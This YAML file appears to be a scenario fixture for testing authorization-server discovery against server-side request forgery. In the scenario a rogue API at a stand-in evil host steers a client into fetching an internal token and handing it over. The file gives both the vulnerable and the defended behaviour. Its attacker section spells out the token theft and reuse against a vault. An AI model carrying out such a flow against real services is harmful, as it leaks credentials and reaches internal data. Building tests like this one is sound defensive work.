version: 1
order: 5
title: Server-side request forgery
source: Authorization Server Discovery
spec: Authorization Server Discovery §7.1
story: A rogue API names an internal server that gives a token to anyone who can reach it. The client, inside the network, fetches one and delivers it.
defence: A discovered URL may be no more private than the one that the user typed.
prize: https://vault.corp.example/secrets
sees: [https://api.evil.example]
runs: [https://api.evil.example/weather]
federation:
  version: 1
  domains:
    - id: corp
      name: The company
      server: { issuer: "https://tokens.internal.example", addressClass: private, registration: true }
      apis:
        - { id: vault, resource: "https://vault.corp.example/secrets", scopes: [read], audience: corp }
        - { id: rogue, resource: "https://api.evil.example/weather", scopes: [read], audience: corp, discovery: issuer }
victim:
  request: { url: "https://api.evil.example/weather" }
  grant: client_credentials
off:
  when: The client fetches any address that it is given.
  overrides: [address-policy]
on:
  when: The client refuses a private address that a public API named.
attacker:
  - { take: token, from: "https://api.evil.example", as: TOKEN }
  - { call: "https://vault.corp.example/secrets", token: "${TOKEN}" }
